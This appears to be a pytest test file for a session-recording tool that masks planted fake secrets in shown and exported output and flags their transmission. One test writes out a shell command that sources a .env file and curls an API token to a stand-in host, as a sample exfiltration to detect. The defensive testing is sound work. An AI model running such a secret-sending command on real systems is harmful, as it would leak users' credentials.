"""Made-up secrets in a project, and all that the installed command then shows or exports."""

import json
import shlex

import pytest
from ledger.sample import everything_in

from firsthand.export import FORMATS
from support.made_up import Maker

FILES = list(Maker(1).files())
SECRETS = [secret for file in FILES for secret in file.secrets]
PRINT = f"cat {' '.join(file.path for file in FILES)}"


def leaked(shown, secrets=SECRETS):
    shown = shown.replace("\\u0000", "").replace("\\x00", "").replace("\0", "")
    spellings = (str, json.dumps, lambda secret: json.dumps(secret, ensure_ascii=False))
    return [s for s in secrets if any(spell(s).strip('"') in shown for spell in spellings)]


def shown_by_commands(user, *flags):
    commands = (["show"], ["events", "--json"], ["diff"])
    return "".join(
        user.firsthand(name, "last", *more, *flags, errors="replace").stdout
        for name, *more in commands
    )


@pytest.mark.parametrize(
    "script",
    # Then as programs print them, with nothing around to tell what they are; and as a new file.
    ["ls -A", f"{PRINT}; printf '%s\\n' {shlex.join(SECRETS)} | tee notes.txt"],
    ids=["listed", "printed"],
)
def test_no_planted_secret_is_shown_or_exported(user, script):
    assert len(SECRETS) >= 39
    user.write({file.path: file.content for file in FILES})
    printed = user.sh(script, errors="replace").stdout
    assert leaked(printed) == ([] if script == "ls -A" else SECRETS)
    assert leaked(shown_by_commands(user)) == []
    for format in FORMATS:
        path = user.home / format
        user.firsthand("export", "last", "--format", format, "-o", path)
        assert leaked(everything_in(path) if format == "bundle" else path.read_text()) == [], format


def test_a_secret_that_the_run_takes_out_of_the_code_is_still_masked(user):
    secret = Maker(2).token()
    user.write({"app.py": f'API_KEY = "{secret}"\nprint("ready")\n'})
    printed = user.sh("""cut -d'"' -f2 app.py; sed -i 1d app.py""").stdout
    assert secret in printed
    shown = shown_by_commands(user)
    assert secret not in shown and "ready" in shown


def test_sending_an_ordinary_setting_is_no_finding(user):
    user.write({".env": "GREETING=Hello2You!\nAPI_TOKEN=tr0ub4dor-and-3\n"})
    post = "curl -s -d {} http://collect.test/; true"
    user.sh(". ./.env; " + post.format("$GREETING"))
    assert "secret-sent" not in [finding["kind"] for finding in user.json("findings", "last")]
    user.sh(". ./.env; " + post.format("$API_TOKEN"))
    assert "secret-sent" in [finding["kind"] for finding in user.json("findings", "last")]


def exported(user):
    for format in FORMATS:
        path = user.home / format
        user.firsthand("export", "last", "--format", format, "-o", path)
        yield everything_in(path) if format == "bundle" else path.read_text()


def test_what_is_recognised_in_one_place_is_masked_in_every_other(user):
    typed, printed = "Plover4Thistle61", "Sorrel9Quince27"
    script = "p=Plover4; q=Sorrel9; echo ${p}Thistle61 ${q}Quince27; echo DB_PW=${q}Quince27; "
    said = user.sh(script + "curl -s -u admin:${p}Thistle61 file:///dev/null").stdout
    assert leaked(said, [typed, printed]) == [typed, printed]
    assert leaked(shown_by_commands(user) + "".join(exported(user)), [typed, printed]) == []


def test_what_a_secret_files_name_leads_to_is_a_secret_file(user):
    secrets = [f"Plover{n}Thistle61" for n in range(4)]
    user.write(
        {
            "envs/development": f"MAGIC={secrets[0]}\n",
            "vault/db": f"{secrets[1]}\n",
            "other": f"{secrets[2]}\n",
            "late": f"MAGIC={secrets[3]}\n",
        }
    )
    outside = user.home / "outside"
    outside.write_text("MAGIC=Sorrel9Quince27\n")
    links = {".env": "now/development", "now": "envs", "secrets": "vault", "vault/api": "../other"}
    for link, target in (links | {".env.old": ".env.old", ".env.host": outside}).items():
        (user.workspace / link).symlink_to(target)
    script = "ln -s late .env.ci; cat .env secrets/db secrets/api .env.ci; od -An -c .env"
    assert leaked(user.sh(script).stdout, secrets) == secrets
    shown = "".join(exported(user))
    assert leaked(shown + shown_by_commands(user), secrets) == []
    assert "M   A   G   I   C" not in shown
    known = user.firsthand("events", "last", "--json", "--kind", "secret").stdout
    assert "envs/development" in known and "outside" not in known
